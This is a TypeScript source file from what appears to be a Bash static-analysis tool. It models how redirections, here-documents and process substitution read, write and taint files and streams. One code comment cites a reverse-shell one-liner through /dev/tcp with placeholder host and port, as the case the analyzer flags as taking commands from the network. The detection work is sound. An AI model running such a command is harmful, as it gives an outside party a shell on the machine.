import type { HereDoc, Redirection } from 'unbash'
import { type Effect, isSamePath } from '../../model/effect.ts'
import type { CommandInvocation } from '../command-invocation.ts'
import { isSink, parseSocketAddress } from '../devices.ts'
import { type AbstractValue, type Arg, mergeTaint, UNKNOWN_VALUE } from '../values.ts'
import type { BashInterpreter } from './shell.ts'
import { expandQuoted, expandText, expandWord } from './words.ts'

interface OutputRedirect {
  path: Arg
  mode: 'replace' | 'append' | 'edit'
  isStdout: boolean
  /** For `> >(program)`: analyzes the program once its input is known. */
  consumer?: (stdin: AbstractValue) => void
}

/** The redirections of one command. They are opened before it runs, and written when its output is known. */
export class RedirectionSet {
  stdin: AbstractValue | undefined
  readonly #outputs: OutputRedirect[] = []
  readonly #owner: CommandInvocation
  /** Index of the first effect emitted while the files are open. */
  readonly #startIndex: number
  #isStdoutRedirected = false

  /** The redirections' effects are attributed to `owner`. */
  constructor(shell: BashInterpreter, redirections: readonly Redirection[], owner: CommandInvocation) {
    this.#owner = owner
    this.#startIndex = shell.pipelineStart ?? shell.context.collector.effects.length
    for (const redirection of redirections) this.#openRedirection(shell, redirection)
  }

  get isStdoutRedirected(): boolean {
    return this.#isStdoutRedirected
  }

  flushOutputs(stdout: AbstractValue): void {
    const last = this.#outputs.findLast((output) => output.isStdout)
    for (const output of this.#outputs) {
      const contents = output === last ? stdout : UNKNOWN_VALUE
      if (output.consumer) output.consumer(contents)
      else if (!output.path.pipe && !isSink(output.path.text)) this.#writeOutput(output, contents)
    }
  }

  #writeOutput({ path, mode }: OutputRedirect, contents: AbstractValue): void {
    const target = this.#owner.resolveTarget(path)
    const { effects } = this.#owner.context.collector
    // `sort a > a` empties the file before reading it.
    const isSelfRead = (effect: Effect) =>
      effect.kind === 'read' &&
      effect.content &&
      isSamePath(effect.target, target) &&
      contents.files?.includes(effect.target)
    const isTruncatedBeforeRead =
      mode === 'replace' && contents.files && !contents.gitBlobPath && effects.slice(this.#startIndex).some(isSelfRead)
    this.#owner.writeTarget(target, isTruncatedBeforeRead ? 'empty' : mode, contents)
  }

  #openRedirection(shell: BashInterpreter, redirection: Redirection): void {
    const { descriptor, operator } = redirection
    const fd = descriptor ? (descriptor.type === 'FileDescriptor' ? descriptor.value : -1) : operator[0] === '<' ? 0 : 1
    const setStdin = (stream: AbstractValue) => {
      if (fd === 0) this.stdin = stream
    }
    if (redirection.type === 'HereDoc') {
      setStdin(expandHereDocument(shell, redirection))
      return
    }
    const word = redirection.target
    if (!word) return
    if (redirection.type === 'HereString') {
      setStdin(toStdinValue(expandText(shell, word), '\n'))
      return
    }
    this.#isStdoutRedirected ||= fd === 1
    if (operator.endsWith('&') && /^(?:\d+-?|-)$/.test(word.text)) {
      // `bash -i >& /dev/tcp/host/port 0>&1` takes its commands from the network.
      if (this.#outputs.some(({ path }) => parseSocketAddress(path.text))) setStdin({ downloaded: true })
      return
    }
    const [first] = word.text.startsWith('>(') ? (word.parts ?? []) : []
    if (first?.type === 'ProcessSubstitution') {
      const consumer = (stdin: AbstractValue) => shell.runSubstitution(first.script, stdin)
      this.#outputs.push({ path: word, mode: 'append', isStdout: fd === 1, consumer })
      return
    }
    const paths: Arg[] = []
    expandWord(shell, word, paths)
    for (const path of paths) {
      if (operator[0] === '<') setStdin(this.#owner.readPath(path.text === '-' ? './-' : path))
      if (operator === '<' || operator === '<&') continue
      const mode = operator === '<>' ? 'edit' : operator.endsWith('>>') ? 'append' : 'replace'
      this.#outputs.push({ path, mode, isStdout: fd === 1 })
    }
  }
}

function expandHereDocument(shell: BashInterpreter, { body, delimiter, operator }: HereDoc): AbstractValue {
  const parts = delimiter?.quoted ? undefined : body.parts
  const unescapeBody = () => body.text.replace(/\\([\\$`])|\\\n/g, '$1')
  const value = parts ? expandQuoted(shell, parts) : { text: delimiter?.quoted ? body.text : unescapeBody() }
  return toStdinValue(operator === '<<-' ? { ...value, text: value.text.replace(/^\t+/gm, '') } : value, '')
}

function toStdinValue(value: Arg, terminator: string): AbstractValue {
  if (value.taint?.paths) return value.taint
  const text = value.text + terminator
  return {
    ...mergeTaint(value.taint ?? UNKNOWN_VALUE),
    ...(value.unknown || value.glob ? { template: text } : { text }),
  }
}
